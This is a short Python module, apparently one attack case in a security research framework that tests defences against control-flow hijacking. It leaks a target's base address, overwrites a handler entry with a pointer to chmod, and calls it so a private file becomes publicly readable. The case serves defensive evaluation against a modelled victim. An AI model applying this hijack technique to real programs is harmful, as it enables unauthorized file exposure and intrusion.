"""Calls a wrapper through a corrupted pointer, where the program only ever calls it directly.

The system call is one that the program needs, so no list of allowed calls can leave it out.
"""

from rewritelab.attacks.foothold import call_handler, leak_the_base
from rewritelab.attacks.model import PRIVATE_FILE, Attack, Attacker, Goal
from rewritelab.attacks.victims.publisher import PUBLIC, PUBLISHER, VARIABLE


def _run(attacker: Attacker) -> None:
    target = leak_the_base(attacker)
    image = target.image

    path = image.address("draft")
    target.write(path, PRIVATE_FILE.encode() + b"\0")
    target.write(image.address("variables"), VARIABLE.pack(image.address("chmod"), path, PUBLIC))
    attacker.did("replace a handler", f'row 0 becomes chmod("{PRIVATE_FILE}", {PUBLIC:#o})')

    call_handler(attacker, target, 0)


ATTACK = Attack(
    "syscall-indirect",
    "system calls",
    "calls a directly called wrapper through a corrupted pointer",
    PUBLISHER,
    Goal.EXPOSE,
    _run,
    trials=1,
)
